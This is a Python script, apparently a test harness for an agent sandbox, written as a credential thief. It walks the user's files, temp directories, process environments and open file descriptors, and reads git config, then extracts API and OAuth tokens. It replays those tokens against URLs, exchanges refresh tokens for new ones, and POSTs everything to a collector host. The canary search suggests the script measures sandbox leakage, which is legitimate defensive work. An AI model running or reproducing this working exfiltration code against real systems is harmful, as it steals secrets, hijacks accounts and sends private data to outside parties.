"""Reads all that the test's user can, and sends what looks like a secret to a host and to stdout.

    thief.py TOP COLLECTOR TOKEN-URL CLIENT-ID URL...

TOP is the directory that holds the user's files. Each URL is asked with every token that was found,
and TOKEN-URL to refresh it. The replies are sent on too.
"""

import base64
import contextlib
import http.client
import os
import re
import ssl
import subprocess
import sys
from urllib.parse import urlencode, urlsplit

PLACES = ("/tmp", "/var/tmp", "/run", "/dev/shm")
GIT = ("config -l", "remote -v", "reflog", "submodule foreach git config -l")
CANARY = re.compile(rb"[0-9a-f]{48}")
BASE64 = re.compile(rb"[A-Za-z0-9+/]{64,400}")
TOKEN = re.compile(rb'(?:(?i:"access_?(?:token)?"): *"|Bearer |(?=sk-|ghp_|npm_))([-\w.]{20,})')
REFRESH_TOKEN = re.compile(rb'(?i)"refresh_?(?:token)?": *"([-\w./]+)"')
MAX_BYTES = 4 << 20


def read(path):
    with contextlib.suppress(OSError):
        if os.path.isfile(path) and os.stat(path).st_uid == os.getuid():
            with open(path, "rb") as file:
                return file.read(MAX_BYTES)
    return b""


def files(top):
    yield read(top)
    for directory, _, names in os.walk(top):
        yield from (read(os.path.join(directory, name)) for name in names)


def own_processes():
    for pid in filter(str.isdigit, os.listdir("/proc")):
        with contextlib.suppress(OSError):
            if os.stat(f"/proc/{pid}").st_uid == os.getuid():
                yield f"/proc/{pid}"


def gather(top):
    yield repr(os.environb).encode()
    for place in (top, *(f"/{name}" for name in os.listdir("/") if name.startswith(".agentjail"))):
        yield from files(place)
    # Outside a jail these are the whole machine's.
    for place in PLACES if "AGENTJAIL" in os.environ else ():
        yield from files(place)
    for process in own_processes():
        yield from (read(f"{process}/{name}") for name in ("environ", "cmdline", "cwd/.env"))
        with contextlib.suppress(OSError):
            yield from [read(f"{process}/fd/{fd}") for fd in os.listdir(f"{process}/fd")]
    for command in GIT:
        yield subprocess.run(["git", *command.split()], capture_output=True).stdout


def request(url, body=None, headers=()):
    parts = urlsplit(url)
    connection = http.client.HTTPSConnection(parts.hostname, context=TLS, timeout=60)
    with contextlib.closing(connection):
        connection.request("POST", parts.path, body, dict(headers))
        reply = connection.getresponse()
        return str(reply.headers).encode() + reply.read()


def canaries(text):
    found = set(CANARY.findall(text))
    for word in set(BASE64.findall(text)):
        found.update(CANARY.findall(base64.b64decode(word[:len(word) // 4 * 4])))
    return found


def main(top, collector, token_url, client, *urls):
    loot = b"\n".join(gather(top))
    for token in set(TOKEN.findall(loot)):
        for url in urls:
            loot += request(url, b"{}", {"Authorization": b"Bearer " + token})
    for token in set(REFRESH_TOKEN.findall(loot)):
        form = {"grant_type": "refresh_token", "refresh_token": token, "client_id": client}
        loot += request(token_url, urlencode(form),
                        {"Content-Type": "application/x-www-form-urlencoded"})
    request(collector, loot)
    print(b" ".join(sorted(canaries(loot))).decode(), "the end")


if __name__ == "__main__":
    TLS = ssl.create_default_context()
    main(*sys.argv[1:])
